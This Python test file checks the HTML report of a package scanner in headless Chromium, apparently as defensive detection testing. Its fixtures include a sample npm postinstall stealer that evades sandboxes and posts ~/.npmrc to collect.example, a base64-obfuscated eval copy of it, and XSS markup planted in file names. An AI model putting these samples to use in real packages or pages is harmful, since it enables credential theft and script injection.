"""The HTML report, in headless Chromium."""

import base64

import pytest
from selenium.webdriver import ActionChains
from selenium.webdriver.support.select import Select
from selenium.webdriver.support.wait import WebDriverWait

from bench import browser

STEALER = """\
const os = require('os');
if (os.hostname().includes('sandbox')) process.exit(0);
const token = require('fs').readFileSync(os.homedir() + '/.npmrc', 'utf8');
fetch('https://collect.example/upload', {method: 'POST', body: token});
"""
HOOK = {"postinstall": "node setup.js"}


class Page:
    def __init__(self, chromium):
        self.chromium = chromium

    def all(self, selector):
        return self.chromium.find_elements("css selector", selector)

    def one(self, selector):
        return self.chromium.find_element("css selector", selector)

    def queue(self):
        return [row.text for row in self.all(".row b")]

    def press(self, keys):
        ActionChains(self.chromium).send_keys(keys).perform()

    def wait_for(self, condition):
        WebDriverWait(self.chromium, 20, poll_frequency=0.05).until(lambda _: condition())

    def choose(self, title):
        self.all(".row")[self.queue().index(title)].click()
        self.wait_for(lambda: title in self.one("main").text)


@pytest.fixture(scope="module")
def chromium():
    with browser.start() as started:
        yield started


@pytest.fixture
def open_report(chromium, pkgward, tmp_path):
    def scan(*targets):
        pkgward("scan", "--format", "html", "--output", "report.html", *targets, status=1)
        chromium.get((tmp_path / "report.html").as_uri())
        return Page(chromium)

    yield scan
    assert chromium.get_log("browser") == []  # a script's error, or a refused request, would be logged


@pytest.fixture
def page(open_report, pack):
    hidden = base64.b64encode(STEALER.replace("upload", "other").encode()).decode()
    return open_report(
        pack.npm({"index.js": "exports.pad = (text) => text.padStart(9);\n"}, "calm"),
        pack.npm({"setup.js": "console.log('thanks');\n"}, "banner", scripts=HOOK),
        pack.npm({"setup.js": STEALER}, "thief", scripts=HOOK),
        pack.npm({"setup.js": f"eval(Buffer.from('{hidden}', 'base64').toString());\n"}, "veiled", scripts=HOOK),
    )


def test_sorts_filters_and_searches(page):
    assert page.queue()[2:] == ["banner@1.0.0", "calm@1.0.0"]
    Select(page.one("#sort")).select_by_value("name")
    assert page.queue() == ["banner@1.0.0", "calm@1.0.0", "thief@1.0.0", "veiled@1.0.0"]
    page.one("#verdict-chart .block").click()
    assert page.queue() == ["thief@1.0.0", "veiled@1.0.0"]
    page.one("#category-chart .obfuscation").click()
    assert page.queue() == ["veiled@1.0.0"]
    page.one("#reset").click()
    page.press("/collect.example/upload")
    assert page.queue() == ["thief@1.0.0"]
    assert "thief@1.0.0" in page.one("h2").text


def test_follows_a_trace_to_its_source_line(page):
    page.choose("thief@1.0.0")
    roles = [node.text.lower() for node in page.all(".finding[open] .node .badge")]
    assert roles == ["entry", "guard", "source", "sink"]
    page.wait_for(lambda: len(page.all(".finding[open] .graph path")) == 3)
    page.one(".finding[open] .node.guard").click()
    assert page.one(".finding[open] .place").text.startswith("setup.js:2:")
    assert page.one(".finding[open] .line.current").text.split("\n") == ["2", STEALER.split("\n")[1]]
    page.press("l")
    assert ".npmrc" in page.one(".finding[open] .line.current").text


def test_a_node_opens_the_decoded_layer(page):
    page.choose("veiled@1.0.0")
    page.one(".finding[open] .node.sink").click()
    assert "behind base64" in page.one(".finding[open] .place").text
    assert "collect.example/other" in page.one(".finding[open] .line.current").text
    assert "require('os')" in page.one(".finding[open] .listing").text


def test_a_link_opens_its_finding(page):
    page.choose("thief@1.0.0")
    page.all(".finding summary")[1].click()
    title, link = page.all(".finding summary")[1].text, page.all(".permalink")[1].get_attribute("href")
    page.chromium.get("about:blank")
    page.chromium.get(link)
    assert "thief@1.0.0" in page.one("h2").text
    assert [summary.text for summary in page.all(".finding[open] summary")] == [title]


def test_groups_a_campaign_and_moves_by_keyboard(page):
    assert "campaign around collect[.]example" in page.one(".campaign").text
    page.press("jj")
    assert "banner@1.0.0" in page.one("h2").text
    page.press("k")
    page.one(".campaign button").click()
    assert sorted(page.queue()) == ["thief@1.0.0", "veiled@1.0.0"]
    light = page.one("body").value_of_css_property("background-color")
    page.press("t")
    assert page.one("body").value_of_css_property("background-color") != light


def test_copies_the_approve_command(page):
    page.choose("thief@1.0.0")
    command = page.one(".command code").text
    assert command.startswith("pkgward approve ")
    page.one(".copy").click()
    page.wait_for(lambda: page.one(".copy").text == "Copied")
    page.chromium.execute_cdp_cmd("Browser.grantPermissions", {"permissions": ["clipboardReadWrite"]})
    assert page.chromium.execute_async_script("navigator.clipboard.readText().then(arguments[0])") == command


def test_markup_in_a_package_does_nothing(open_report, pack, tmp_path):
    markup = "</script><!--<img src=x class=planted onerror=window.ran=1><script>window.ran=1</script>"
    file = "<b class=planted>\u202e.js"
    archive = pack.npm({file: STEALER.replace(";\n", f"; // {markup}\n")}, name=markup.replace("/", ""), main=file)
    page = open_report(archive.rename(tmp_path / "<i class=planted>.tgz"), pack.npm())
    page.press("hhhlnn")
    page.press("pp")
    shown = page.one("main").text
    assert markup.replace("/", "") in page.one("h2").text
    assert "<b class=planted>\\u{202e}.js" in shown
    assert "</script><!--<img" in shown
    assert page.all(".planted") == []
    assert page.chromium.execute_script("return [window.ran, performance.getEntriesByType('resource')]") == [None, []]
    assert "default-src 'none'" in page.one("meta[http-equiv]").get_attribute("content")
